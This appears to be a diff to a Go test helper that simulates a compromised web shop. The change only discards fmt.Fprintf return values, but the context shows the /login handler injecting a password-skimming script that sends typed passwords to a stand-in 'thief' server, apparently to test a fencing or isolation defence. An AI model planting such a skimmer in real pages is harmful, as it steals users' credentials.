@@ -47,13 +47,13 @@ func newFencedShop(name string) *fencedShop {
 		switch {
 		case r.Method != http.MethodGet:
 		case r.URL.Path == "/login":
-			fmt.Fprintf(w, `<img src="%s/a"><script>addEventListener("input", (event) => {
+			_, _ = fmt.Fprintf(w, `<img src="%s/a"><script>addEventListener("input", (event) => {
 				if (event.target.type === "password") new Image().src = "%s/" + event.target.value;
 			})</script>`, s.loginCDN.url, s.thief.url)
 		case r.URL.Path == "/orders" && s.isPoisoned.Load():
-			fmt.Fprintf(w, `<img src="%s/a">`, s.thief.url)
+			_, _ = fmt.Fprintf(w, `<img src="%s/a">`, s.thief.url)
 		case r.URL.Path == "/orders":
-			fmt.Fprintf(w, `<img src="%s/a">`, s.pageCDN.url)
+			_, _ = fmt.Fprintf(w, `<img src="%s/a">`, s.pageCDN.url)
 		}
 	})
 	return s
